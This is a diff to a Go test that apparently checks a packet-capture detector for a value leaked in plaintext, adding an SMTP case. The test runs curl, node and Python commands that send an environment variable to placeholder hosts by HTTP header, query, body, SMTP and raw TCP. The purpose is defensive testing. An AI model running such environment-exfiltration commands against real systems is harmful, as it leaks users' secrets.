@@ -46,13 +46,14 @@ func TestRealClientsAndTshark(t *testing.T) {
 		curl -fsS -H "X-Curl: $VALUE" https://curl.example/ http://127.0.0.1:3000/
 		node -e 'fetch("https://node.example/?node=" + process.env.VALUE).then(r => r.text())'
 		python3 -c 'if 1:
-			import os, socket, ssl, urllib.request
+			import os, smtplib, socket, ssl, urllib.request
 			strict = ssl.create_default_context()
 			strict.verify_flags |= ssl.VERIFY_X509_STRICT
 			urllib.request.urlopen("https://python.example/", os.environb[b"VALUE"], context=strict)
+			smtplib.SMTP("mail.example", 587).sendmail("a@a.example", "b@b.example", os.environb[b"VALUE"])
 			socket.create_connection(("last.example", 9)).send(os.environb[b"VALUE"])
 			os._exit(0)'`)
-	want := []string{"https header:X-Curl plain", "http header:X-Curl plain", "https query:node plain", "https body plain", "tcp stream plain"}
+	want := []string{"https header:X-Curl plain", "http header:X-Curl plain", "https query:node plain", "https body plain", "smtp stream plain", "tcp stream plain"}
 	if got := r.matches(); !slices.Equal(got, want) {
 		t.Errorf("got %q", got)
 	}
